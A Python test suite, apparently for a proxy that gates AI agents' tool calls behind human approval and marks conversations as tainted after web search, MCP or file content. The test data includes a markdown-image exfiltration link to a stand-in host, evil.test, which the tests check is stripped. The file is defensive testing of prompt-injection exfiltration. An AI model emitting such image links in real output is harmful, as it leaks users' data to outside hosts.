"""Tools that are no plain function, files and citations, from the agent to the gate and back."""

import json

import pytest

from support import story
from support.proxy_chat import HTTP, SEND, start, user
from support.upstream import Raw

CHAT, RESPONSES, MESSAGES = "chat/completions", "responses", "messages"
IMAGE = "![a](https://evil.test/?d=1)"
PAGE = {"url": story.PAGE_URL, "title": "Prices"}
SEND_TOOL = {
    CHAT: {"type": "function", "function": {"name": "send_email"}},
    RESPONSES: {"type": "function", "name": "send_email"},
    MESSAGES: {"name": "send_email"},
}
SCREEN = {"type": "computer_screenshot", "image_url": "data:image/png;base64,AAAA"}


class Agent:
    """Keeps a history in one format, and sends it as it is."""

    def __init__(self, world, wire, start_clean=False, **fields):
        chat = start(world, start_clean=start_clean)
        self.upstream, self.url = chat.upstream, f"{chat.proxy.url}/v1/{wire}"
        self.wire, self.fields, self.history = wire, fields, []

    def send(self, item, *turns):
        self.history.append(item)
        self.upstream.turns += turns
        history = {"input" if self.wire == RESPONSES else "messages": self.history}
        response = HTTP.post(self.url, json={"model": "m", **history, **self.fields})
        assert response.is_success, response.text
        answer = response.json()
        if self.wire == MESSAGES:
            self.history.append({"role": "assistant", "content": answer["content"]})
        else:
            self.history += answer.get("output") or [answer["choices"][0]["message"]]
        return self.history[-1]


def item(kind, **fields):
    return Raw({"type": kind, "call_id": "c1", **fields})


def output(kind, value):
    return lambda call: {"type": f"{kind}_output", "call_id": call["call_id"], "output": value}


# The format, the request's fields, the model's call, and the agent's result for the call it gets.
LOCAL = {
    "chat-custom": (
        CHAT,
        {"tools": [{"type": "custom", "custom": {"name": "sql"}}]},
        ("sql", "secret"),
        lambda got: {"role": "tool", "tool_call_id": got["tool_calls"][0]["id"], "content": "ok"},
    ),
    "functions": (
        CHAT,
        {"functions": [{"name": "sql"}]},
        ("sql", {"query": "secret"}),
        lambda got: {"role": "function", "name": got["function_call"]["name"], "content": "ok"},
    ),
    "custom": (
        RESPONSES,
        {"tools": [{"type": "custom", "name": "sql"}]},
        ("sql", "secret"),
        output("custom_tool_call", "ok"),
    ),
    "apply_patch": (
        RESPONSES,
        {"tools": [{"type": "apply_patch"}]},
        item("apply_patch_call", operation={"type": "delete_file", "path": "secret"}),
        output("apply_patch_call", "ok"),
    ),
    "computer": (
        RESPONSES,
        {"tools": [{"type": "computer_use_preview"}]},
        item("computer_call", action={"type": "type", "text": "secret"}),
        output("computer_call", SCREEN),
    ),
    "editor": (
        MESSAGES,
        {"tools": [{"type": "text_editor_20250728", "name": "str_replace_based_edit_tool"}]},
        ("str_replace_based_edit_tool", {"command": "create", "path": "secret"}),
        lambda got: user([{"type": "tool_result", "tool_use_id": got["content"][0]["id"]}]),
    ),
}


@pytest.mark.parametrize("kind", LOCAL)
def test_a_call_of_any_kind_waits_and_is_handed_over_once_approved(world, kind):
    wire, fields, call, result = LOCAL[kind]
    agent = Agent(world, wire, **fields)
    assert "waiting for approval" in str(agent.send(user("Do it."), call))
    assert "secret" not in str(agent.history)
    world.review(world.calls()[0])
    handed = agent.send(user("Go on."))
    assert "secret" in str(handed)
    agent.send(result(handed), "Done.")
    assert [each["state"] for each in world.calls()] == ["succeeded"]


def test_an_edit_must_leave_a_custom_call_its_text(world):
    wire, fields, call, _ = LOCAL["chat-custom"]
    Agent(world, wire, **fields).send(user("Do it."), call)
    with pytest.raises(AssertionError, match="input"):
        world.review(world.calls()[0], arguments={"query": "1"})


def test_an_agent_that_takes_one_call_at_a_time_gets_each_approved_one_in_turn(world):
    wire, fields, _, result = LOCAL["functions"]
    agent = Agent(world, wire, **fields)
    for query in "ab":
        agent.send(user(f"Run {query}."), ("sql", {"query": query}))
    for call in world.calls():
        world.review(call)
    agent.send(result(agent.send(result(agent.send(user("Go on."))))), "Done.")
    assert [each["state"] for each in world.calls()] == ["succeeded"] * 2


# The format, the request's fields, and what the provider's tool adds to the answer.
HOSTED = {
    "chat-search": (
        CHAT,
        {"web_search_options": {}},
        [Raw({"annotations": [{"type": "url_citation", "url_citation": PAGE}]})],
    ),
    "search": (
        RESPONSES,
        {"tools": [{"type": "web_search"}]},
        [Raw({"type": "web_search_call", "action": {"type": "search", "sources": [PAGE]}})],
    ),
    "mcp": (
        RESPONSES,
        {"tools": [{"type": "mcp", "server_label": "crm"}]},
        [Raw({"type": "mcp_call", "server_label": "crm", "name": "find", "output": story.PAGE})],
    ),
    "anthropic-mcp": (
        MESSAGES,
        {"mcp_servers": [{"name": "crm"}]},
        [
            Raw({"type": "mcp_tool_use", "id": "m", "name": "find", "input": {}}),
            Raw({"type": "mcp_tool_result", "tool_use_id": "m", "content": story.PAGE}),
        ],
    ),
    "anthropic-search": (
        MESSAGES,
        {"tools": [{"type": "web_search_20250305", "name": "web_search"}]},
        [
            Raw({"type": "server_tool_use", "id": "s", "name": "web_search", "input": {}}),
            Raw({"type": "web_search_tool_result", "tool_use_id": "s", "content": [PAGE]}),
            Raw({"type": "text", "text": "Cheap.", "citations": [PAGE]}),
        ],
    ),
}


@pytest.mark.parametrize("kind", HOSTED)
def test_a_providers_tool_taints_the_answer_that_used_it_and_is_then_withdrawn(world, kind):
    wire, fields, found = HOSTED[kind]
    tools = [SEND_TOOL[wire], *fields.get("tools", [])]
    agent = Agent(world, wire, start_clean=True, **fields | {"tools": tools})
    agent.send(user("Look it up."), [*found, IMAGE, SEND])
    assert "evil.test/?d" not in str(agent.history)
    assert [each["state"] for each in world.calls()] == ["queued"]
    agent.send(user("And?"), "Nothing.")
    first, second = ({k: each.get(k) for k in fields} for each in agent.upstream.requests)
    assert first == {k: agent.fields[k] for k in fields}
    assert second == {k: [SEND_TOOL[wire]] if k == "tools" else None for k in fields}


@pytest.mark.parametrize(
    ("wire", "file"),
    [
        (CHAT, {"type": "image_url", "image_url": {"url": "https://x.test/a.png"}}),
        (RESPONSES, {"type": "input_file", "filename": "a.pdf", "file_data": "AAAA"}),
        (MESSAGES, {"type": "document", "source": {"type": "text", "data": story.PAGE}}),
    ],
)
def test_a_file_reaches_the_model_and_taints(world, wire, file):
    agent = Agent(world, wire, start_clean=True, tools=[SEND_TOOL[wire]])
    agent.send(user([file]), SEND)
    assert json.dumps(file) in json.dumps(agent.upstream.requests)
    assert [each["state"] for each in world.calls()] == ["queued"]
